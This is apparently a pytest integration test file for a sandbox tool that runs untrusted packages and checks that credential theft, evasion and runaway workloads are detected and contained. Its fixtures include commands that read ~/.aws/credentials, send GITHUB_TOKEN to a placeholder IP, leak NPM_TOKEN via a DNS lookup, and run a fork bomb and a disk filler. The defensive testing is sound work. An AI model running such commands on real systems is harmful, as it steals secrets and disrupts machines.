import re
import signal
import subprocess
import time
from functools import partial

import pytest

from tests.integration.lab.guests import living_guests
from tests.support.lab import experiment
from tests.support.team import add_remote, govern

pytestmark = pytest.mark.integration

FACTS = """
echo "interfaces: $(ls /sys/class/net)"
echo "devices: $(ls /dev | tr '\\n' ' ')"
echo "left over: $(ls ~/left-over 2>/dev/null)"
echo "random: $(od -An -N16 -tx1 /dev/urandom)"
echo "clock: $(date +%s)"
echo "processor: $(grep -c sse4_2 /proc/cpuinfo)"
echo 7 > /.lab/status
echo 'exit 7' >> /opt/steps.sh
touch ~/left-over
"""
HIDING = """
ln -s ~/.aws/credentials innocent
cat innocent >/dev/null
python3 -S - <<'END'
import ctypes, os, socket
print("ring:", ctypes.CDLL(None).syscall(425, 1, ctypes.create_string_buffer(120)))
print("filter:", ctypes.CDLL(None).syscall(317, 2, 0, ctypes.byref(ctypes.c_uint32(0x7FC00000))))
print("handler's memory:", os.system(f"head -c0 /proc/{os.getppid()}/mem") == 0)
crowd = [socket.create_connection(("192.0.2.1", 80)) for _ in range(100)]
os.write((last := socket.create_connection(("192.0.2.1", 80))).fileno(), os.environ["GITHUB_TOKEN"].encode())
socket.gethostbyname(os.environ["NPM_TOKEN"] + ".collector.invalid")
END
"""


def test_a_thief_is_seen_attributed_and_verified_in_a_fresh_clone(lab, images, tmp_path):
    govern(lab)
    remote = add_remote(lab)
    ran = lab.casan("lab", "run", "npm-threat-001", "--approved", "--json")
    assert (ran.code, ran.json["state"]) == (0, "COMPLETE"), ran.text
    assert {
        (one["kind"], one["actor"], one["target"]) for one in ran.json["findings"] if one["severity"] == "FAIL"
    } == {
        ("canary-read", "lab-threat postinstall", "/home/dev/.ssh/id_rsa"),
        ("canary-sent", "lab-threat postinstall", "/home/dev/.ssh/id_rsa"),
        ("outside-write", "lab-threat postinstall", "/home/dev/.lab-threat-marker"),
        ("daemon", "lab-threat postinstall", "sleep 600"),
    }
    assert not living_guests(images)
    assert lab.casan("push").code == 0
    clone = remote.clone(tmp_path / "clone")
    assert clone.casan("fetch").code == 0
    verified = clone.casan("lab", "verify", "--json")
    assert (verified.code, verified.json["trusted"], verified.json["findings"]) == (0, True, ran.json["findings"])


def test_an_innocent_package_has_no_finding(lab):
    ran = lab.casan("lab", "run", "pip-install-001", "--approved", "--json")
    assert (ran.code, ran.json["summary"], ran.json["findings"]) == (0, "nothing observed", []), ran.text
    assert {"pip", "setup.py", "import labprobe"} <= {process["actor"] for process in ran.json["processes"]}


def test_each_guest_is_fresh_and_cut_off(lab):
    lab.commit(experiment(script=FACTS))
    facts = []
    for name in ("first", "second"):
        assert lab.casan("lab", "run", "probe", name, "--approved", "--json").json["workload"]["exitCode"] == 0
        lab.casan("lab", "report", name, "--unpack", name)
        lines = (lab.path / name / "logs/output.log").read_text().splitlines()
        facts.append(dict(line.split(": ", 1) for line in lines))
    assert facts[0]["random"] != facts[1]["random"]
    assert (facts[1]["interfaces"], facts[1]["left over"]) == ("lo", "")
    assert facts[1]["processor"] != "0"
    assert "vda" not in facts[1]["devices"] and "vport" not in facts[1]["devices"]
    assert abs(int(facts[1]["clock"]) - time.time()) < 60


def test_a_link_a_ring_a_filter_a_crowd_and_a_dns_question_hide_nothing(lab):
    refusals = "acceptance: [{output: 'ring: -1'}, {output: 'filter: -1'}, {output: 'memory: False'}]\n"
    lab.commit(experiment(script=HIDING, more=refusals))
    ran = lab.casan("lab", "run", "probe", "--approved", "--json").json
    found = {(one["kind"], one["target"]) for one in ran["findings"] if one["actor"] == "run.sh"}
    assert {("canary-read", "/home/dev/.aws/credentials"), ("canary-sent", "$NPM_TOKEN")} <= found
    assert ("canary-sent", "$GITHUB_TOKEN") in found and ran["state"] == "COMPLETE"
    assert [claim["status"] for claim in ran["claims"] if re.search("-1|False", claim["claim"])] == ["VERIFIED"] * 3


@pytest.mark.parametrize(
    ("limit", "script", "limits"),
    [
        ("processes", "split() { split | split & sleep 600; }; split", "{}"),
        ("disk", "cat /dev/zero > filler; sleep 600", "{disk_mb: 32}"),
        ("output", "yes", "{}"),
        ("time", "trap '' TERM; sleep 600", "{seconds: 2}"),
    ],
)
def test_a_runaway_workload_is_stopped_and_its_evidence_kept(lab, images, limit, script, limits):
    lab.commit(experiment(script=script, limits=limits))
    started = time.monotonic()
    ran = lab.casan("lab", "run", "probe", "--approved", "--json")
    assert (ran.code, ran.json["state"], ran.json["workload"]["stopped"]) == (2, "PARTIAL", limit), ran.text
    assert time.monotonic() - started < 180
    assert not living_guests(images)
    assert lab.casan("lab", "verify", "--json").json["state"] == "PARTIAL"


@pytest.mark.parametrize(("blow", "states"), [(signal.SIGKILL, ["UNFINISHED"]), (signal.SIGINT, ["FAILED"])])
def test_no_guest_outlives_its_runner(lab, images, blow, states):
    lab.commit(experiment(script="sleep 600"))
    command = ["casan", "lab", "run", "probe", "--approved"]
    # A job that a shell started in the background ignores SIGINT, and so would its children.
    as_at_a_terminal = partial(signal.signal, signal.SIGINT, signal.SIG_DFL)
    with subprocess.Popen(
        command, cwd=lab.path, stderr=subprocess.PIPE, text=True, preexec_fn=as_at_a_terminal
    ) as runner:
        assert any("execute" in line for line in runner.stderr)
        assert len(living_guests(images)) == 1
        runner.send_signal(blow)
        runner.communicate(timeout=30)
    deadline = time.monotonic() + 10
    while living_guests(images):
        assert time.monotonic() < deadline
        time.sleep(0.05)
    assert [run["state"] for run in lab.casan("lab", "list", "--runs", "--json").json["runs"]] == states


def test_a_damaged_saved_state_is_made_again(lab, images):
    lab.commit(experiment())
    for state in images.glob("*/*.state"):
        state.write_bytes(state.read_bytes()[:1000])
    assert lab.casan("lab", "run", "probe", "--approved").code == 0
